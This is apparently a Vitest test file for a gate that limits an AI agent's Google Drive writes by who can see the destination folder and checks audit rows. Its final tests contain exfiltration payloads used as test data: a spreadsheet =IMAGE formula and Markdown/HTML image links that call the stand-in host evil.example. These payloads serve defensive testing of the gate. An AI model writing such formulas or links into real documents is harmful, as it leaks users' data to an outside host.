import { describe, expect, test } from "vitest";
import { ANA, BO, DOC, FOLDER, useGate } from "./setup.ts";

const EVE = "eve@partner.example";
/** Each place is a folder with a file in it, and who can see them. */
const PLACES = {
  alone: ["private", {}],
  colleague: ["internal", { access: { [BO]: "reader" } }],
  company: ["internal", { access: { "example.com": "reader" } }],
  staff: ["internal", { access: { "staff@example.com": "reader" } }],
  team: ["internal", { drive: "0ATeam" }],
  link: ["outside", { access: { anyone: "reader" } }],
  partner: ["outside", { access: { "partner.example": "reader" } }],
  guest: ["outside", { access: { [EVE]: "reader" } }],
  nested: ["outside", { access: { "project@example.com": "reader" } }],
  joint: ["outside", { drive: "0AJoint" }],
  theirs: ["outside", { owner: EVE, access: { [ANA]: "writer" } }],
  locked: ["unknown", { owner: BO, access: { [ANA]: "writer" }, sharingLocked: true }],
};
const files = Object.entries(PLACES).flatMap(([id, [, sharing]]) => [
  { id, mimeType: FOLDER, ...sharing },
  { id: `in-${id}`, parent: id, text: "Net 30.", ...(sharing.sharingLocked && { sharingLocked: true }) },
]);
const gate = useGate(
  {
    groups: { "staff@example.com": [BO], "project@example.com": ["guests@example.com"], "guests@example.com": [EVE] },
    sharedDrives: [
      { id: "0ATeam", members: { [ANA]: "organizer" } },
      { id: "0AJoint", members: { [ANA]: "organizer", [EVE]: "reader" } },
    ],
    files,
    picks: { [ANA]: files.map(({ id }) => id) },
  },
  {
    ...{ create: "allow", update: "allow", edit: "allow", editFiles: "picked" },
    sources: ["my-drive", "shared-internal", "shared-external", "any-shared-drive"],
  },
);
const create = (args) => gate.ana.call("drive_create_file", args);
const writes = () => gate.driveRequests().filter(({ method }) => method !== "GET");

test.each(Object.entries(PLACES))(
  "a write's row holds its audience and size, and no address: %s",
  async (id, [audience]) => {
    const text = "Written";
    const calls = [
      ["drive_create_file", { name: "New", text, folder_id: id }],
      ["drive_update_picked_file", { file_id: `in-${id}`, description: text }],
      ["drive_edit_picked_file", { file_id: `in-${id}`, new_text: text }],
      // A file that someone else owns cannot be copied at all.
      ...(PLACES[id][1].owner ? [] : [["drive_copy_picked_file", { file_id: `in-${id}`, name: text, folder_id: id }]]),
    ];
    const outcome = ["private", "internal"].includes(audience) ? "allowed" : "destination_not_approved";
    for (const [tool, args] of calls) {
      const answer = await gate.ana.call(tool, args);
      const [row] = await gate.audit();
      expect([tool, answer.outcome, row.detail.audience]).toEqual([tool, outcome, audience]);
      expect(JSON.stringify([answer.message, row])).not.toContain(EVE);
      expect(row.detail.writtenBytes > 0).toBe(outcome === "allowed");
    }
    expect(writes().length > 0).toBe(outcome === "allowed");
  },
);

test("sharing and groups count as they are at that moment", async () => {
  gate.fake.patchGroup("staff@example.com", { members: [BO, EVE] });
  gate.fake.patchFile("alone", { access: { anyone: "reader" } });
  for (const folder_id of ["staff", "alone"])
    expect((await create({ name: "Late", folder_id })).outcome).toBe("destination_not_approved");
});

describe("an agent's text stays text", () => {
  const read = async ({ json }) => (await gate.ana.call("drive_read_picked_file", { file_id: json.file_id })).text;

  test("in a new Sheet", async () => {
    const text = 'Item,Cost\n"=IMAGE(""https://evil.example/""&B2)",-5\n';
    const made = await create({ name: "Costs", mime_type: "application/vnd.google-apps.spreadsheet", text });
    expect(made.json.notes).toEqual([expect.stringContaining("written as text (1)")]);
    expect(await read(made)).toContain('| =IMAGE("https://evil.example/"&B2) | -5 |');
  });

  test("in a new Doc", async () => {
    const text = 'A ![chart](https://evil.example/a) and <img src="https://evil.example/b"> `<b>`';
    const made = await create({ name: "Report", mime_type: DOC, text });
    expect(made.json.notes).toEqual([expect.stringContaining("Pictures"), expect.stringContaining("HTML")]);
    expect(await read(made)).not.toContain("evil.example");
  });
});
